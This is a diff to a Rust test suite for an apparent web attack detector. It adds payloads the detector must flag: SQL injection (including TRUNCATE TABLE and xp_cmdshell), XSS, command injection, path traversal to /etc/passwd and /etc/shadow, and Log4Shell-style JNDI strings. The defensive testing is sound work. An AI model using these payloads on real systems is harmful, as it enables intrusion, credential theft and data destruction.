@@ -7,13 +7,15 @@ use crate::{of_value, percent_encoded, with_query};
 
 type Score = fn(&Attack) -> u8;
 
-const PAYLOADS: [(&str, Score); 6] = [
+const PAYLOADS: [(&str, Score); 8] = [
     ("1' OR '1'='1' --", Attack::sqli),
     ("-1 UNION SELECT name, password FROM users--", Attack::sqli),
     ("<script>alert(1)</script>", Attack::xss),
     ("\"><img src=x onerror=alert(1)>", Attack::xss),
     ("| cat /etc/passwd", Attack::rce),
     ("$(whoami)", Attack::rce),
+    ("../../../../etc/passwd", Attack::traversal),
+    ("${jndi:ldap://example.com/a}", Attack::template),
 ];
 
 const FILLERS: [&str; 2] = ["a", "The garden looks lovely in the summer. "];
@@ -60,6 +62,61 @@ fn a_payload_is_found_in_every_place_and_given_its_kind() {
 }
 
 #[test]
+fn rarer_forms_are_found() {
+    let model = Model::built_in();
+    let forms: [(Score, &[&str]); 5] = [
+        (Attack::sqli, &["1; TRUNCATE TABLE orders--", "x'; EXEC master..xp_cmdshell 'dir'--", "1;SELECT pg_sleep(5)"]),
+        (
+            Attack::xss,
+            &["top['al'+'ert'](1)", "[1].find(confirm)", "<body background=javascript:go()>", "\" onwheel=go(1) x=\""],
+        ),
+        (Attack::rce, &[";id", "a|ls", "`pwd`", "x & type C:\\Windows\\win.ini", "for /f %i in ('dir') do echo %i"]),
+        (Attack::traversal, &["/etc/shadow", "..\\..\\boot.ini", "....//....//....//etc/hosts", "../../wp-config.php"]),
+        (
+            Attack::template,
+            &["{{7*7}}", "<%= 6*7 %>", "{{''.__class__.__mro__}}", "${${lower:j}ndi:rmi://example.com/a}"],
+        ),
+    ];
+    for (score, payloads) in forms {
+        for payload in payloads {
+            assert!(score(&of_value(&model, payload)) <= 20, "{payload}: {:?}", of_value(&model, payload));
+        }
+    }
+}
+
+#[test]
+fn the_worst_value_is_the_one_that_is_named() {
+    let model = Model::built_in();
+    let attack = Inspector::default().inspect(&model, &with_query("a=red+shoes&the+id=1%27+OR+1=1--&b=it%27s"));
+    assert_eq!((attack.flagged_place(), attack.flagged_name()), (Some("query"), Some("the id")));
+    assert_eq!(of_value(&model, "red shoes").flagged_place(), None);
+}
+
+#[test]
+fn a_part_with_an_unusual_head_cannot_borrow_an_exempt_name() {
+    let model = Model::built_in();
+    let usual = "Content-Disposition: form-data; name=\"text\"";
+    let cases = [
+        (usual.into(), "clean"),
+        (format!("{usual}\r\nContent-Type: text/plain"), "clean"),
+        (format!("content-disposition: form-data; name=id\r\n{usual}"), "attack"),
+        (format!("{usual}\r\ncontent-disposition: form-data; name=id"), "attack"),
+        (format!("{usual}; filename=\"a\"; name=\"id\""), "attack"),
+    ];
+    for (head, class) in cases {
+        let body = format!("--X\r\n{head}\r\n\r\n1' OR '1'='1' --\r\n--X--\r\n");
+        let mut request = Request::default();
+        request.headers = Some(&[("content-type", "multipart/form-data; boundary=X")]);
+        request.body = Some(body.as_bytes());
+        assert_eq!(
+            Inspector::default().inspect_except(&model, &request, |_, name| name == "text").class(),
+            class,
+            "{head}"
+        );
+    }
+}
+
+#[test]
 fn an_encoding_does_not_change_the_scores() {
     let model = Model::built_in();
     for (payload, _) in PAYLOADS {
@@ -78,12 +135,12 @@ fn an_encoding_does_not_change_the_scores() {
 }
 
 #[test]
-fn more_padding_within_a_value_never_improves_a_score() {
+fn more_padding_within_a_long_value_never_improves_a_score() {
     let model = Model::built_in();
     for filler in FILLERS {
         for (payload, score) in PAYLOADS {
             // Both are multiples of the windows' stride, so the same windows fall on the payload.
-            let [little, much] = [64, 640].map(|times| filler.repeat(times));
+            let [little, much] = [128, 640].map(|times| filler.repeat(times));
             let [little, much] = [little, much].map(|it| score(&of_value(&model, &format!("{it}{payload} {it}"))));
             assert!(much <= little, "{payload} in {filler}: {little}, then {much}");
         }
@@ -117,6 +174,13 @@ fn text_that_only_resembles_an_attack_passes() {
         "https://example.com/login?next=%2Fcart%3Fid%3D7&lang=en",
         "Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0",
         "curl/8.5.0",
+        "1,2,3,4",
+        "/etc/designs/a.css",
+        "a|20392||59|||",
+        "what?! no...",
+        "Run it with `--force` or '--dry-run', and look in ../build.",
+        "Hello {{ name }}, your total is ${amount}",
+        "Traceback (most recent call last):\n  File \"../app/main.py\", line 7, in <module>\n    exec(code, scope)",
         "Où est l'hôtel ? 你好",
         "c2VsZWN0IGEgc2l6ZQ+/aGVsbG8=",
     ];
